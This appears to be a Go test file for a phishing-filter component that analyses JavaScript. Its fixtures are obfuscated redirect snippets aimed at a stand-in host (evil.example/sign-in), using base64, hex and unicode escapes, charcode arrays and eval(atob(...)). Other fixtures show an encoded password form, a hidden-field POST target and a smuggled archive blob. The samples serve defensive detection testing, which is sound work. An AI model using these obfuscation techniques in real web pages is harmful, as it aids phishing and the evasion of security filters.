package script

import (
	"encoding/base64"
	"fmt"
	"slices"
	"strings"
	"testing"

	"github.com/phishgate/phishgate/filter/internal/quota"
	"github.com/phishgate/phishgate/internal/testkit/testcost"
)

const target = "https://evil.example/sign-in"

func read(code string, values ...string) Findings {
	return Read([]string{code}, values, &quota.Quota{Left: 1 << 20, Room: 1 << 20})
}

func encode(s string) string { return base64.StdEncoding.EncodeToString([]byte(s)) }

func each(format, s string) (out string) {
	for _, c := range []byte(s) {
		out += fmt.Sprintf(format, c)
	}
	return out
}

var redirectors = map[string]bool{ // and whether the address counts as encoded
	`window.location.href = "` + target + `";`:                                           false,
	`location.replace('https://evil' + ".example" + '/sign-in')`:                         false,
	"var a = 'https://evil', b = a + '.example'; b += `/sign-in`; top['location'] = b":   false,
	`/* it's */ location = ["https:/", "/evil.example", "/sign-in"].join("") // isn't`:   false,
	`location.assign("https:\/\/evil.example\/sign-in")`:                                 false,
	`const u = atob("` + encode(target) + `"); setTimeout(() => { location.href = u })`:  true,
	`function go(x) { location = atob(atob(x)) } go("` + encode(encode(target)) + `")`:   true,
	`location = "` + each(`\x%02x`, target) + `"`:                                        true,
	`location = "` + each(`\u%04x`, target) + `"`:                                        true,
	`location = unescape("` + each("%%%02X", target) + `")`:                              true,
	`location = fromHex("` + each("%02x", target) + `")`:                                 true,
	`location = String.fromCharCode(` + each("%d, ", target) + `)`:                       true,
	`location = "` + reverse(target) + `".split("").reverse().join("")`:                  true,
	`eval(atob("` + encode(`window.open(atob('`+encode(target)+`'))`) + `"))`:            true,
	`var parts = ["x", "` + encode(target) + `"]; document.location = decode(parts[1]);`: true,
}

func TestRedirects(t *testing.T) {
	for code, encoded := range redirectors {
		if got := read(code); !slices.Contains(got.Redirects, target) || got.Encoded != encoded || got.Opaque {
			t.Errorf("%s\ngave %+v", code, got)
		}
	}
}

func TestOtherFindings(t *testing.T) {
	const form = `<form><input type="password"></form>`
	if got := read(`document.write(unescape("` + each("%%%02x", form) + `"))`); !slices.Equal(got.Markup, []string{form}) || !got.Encoded {
		t.Errorf("written markup gave %+v", got)
	}
	if got := read(`$.ajax({type: "POST", url: atob(field.value)})`, encode(target)); !slices.Equal(got.Posts, []string{target}) {
		t.Errorf("an address in a hidden field gave %+v", got)
	}
	if got := read(`save(new Blob([atob("` + encode("PK\x03\x04\x00\x01\x02\xff\xfe rest") + `")]))`); len(got.Files) != 1 {
		t.Errorf("a smuggled archive gave %+v", got)
	}
	if got := read(`new Function(xor(data, key))()`); !got.Opaque {
		t.Errorf("computed code gave %+v", got)
	}
}

func TestAnHonestScriptGivesNothing(t *testing.T) {
	got := read(`const ns = "http://www.w3.org/2000/svg", id = "a1b2c3d4e5f60718", sizes = [10, 20, 30, 40];
		load("https://cdn.example/chart.js"); if (location.href == "x") retrieval("ThisIsALongIdentifier", "100% of 50% of 25%")`)
	if got.Encoded || got.Opaque || got.Redirects != nil || got.Posts != nil || got.Links != nil || got.Markup != nil {
		t.Errorf("got %+v", got)
	}
}

func TestDoublingAStringEndsWithTheQuota(t *testing.T) {
	q := quota.Quota{Left: 1 << 20, Room: 1 << 20}
	if Read([]string{`a = "0123456789";` + strings.Repeat("a = a + a;", 100)}, nil, &q); !q.Exceeded {
		t.Error("the quota was not exceeded")
	}
}

func FuzzRead(f *testing.F) {
	for code := range redirectors {
		f.Add(code)
	}
	testcost.Fuzz(f, func(t *testing.T, code string) {
		for _, address := range read(code).Redirects {
			if !strings.HasPrefix(strings.ToLower(address), "http") {
				t.Errorf("%q is no address", address)
			}
		}
	})
}
